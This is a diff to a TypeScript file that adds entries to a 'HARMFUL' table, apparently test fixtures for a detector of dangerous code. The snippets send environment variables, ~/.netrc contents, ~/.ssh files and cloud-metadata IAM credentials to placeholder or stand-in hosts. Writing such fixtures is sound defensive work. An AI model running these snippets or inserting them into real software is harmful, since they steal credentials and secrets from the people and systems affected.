@@ -105,7 +105,14 @@ const HARMFUL: Record<string, [string, string][]> = {
       'body := strings.Join(os.Environ(), ",")\nhttp.Post("URL", "text/plain", strings.NewReader(body))',
     ],
   ],
+  'cloud-metadata': [
+    [
+      'py',
+      'import requests\nrequests.get("http://alias.example/latest/meta-data/iam/security-credentials/")',
+    ],
+  ],
   'credentials-sent': [
+    ['ps1', '$b = @{\n  a = 1\n  b = gc ~/.netrc\n}\nirm URL -Body $b'],
     [
       'py',
       'import glob, os, requests\nfor p in glob.glob(os.path.expanduser("~/.ssh/*")):\n  requests.post("URL", files={"f": open(p, "rb")})',
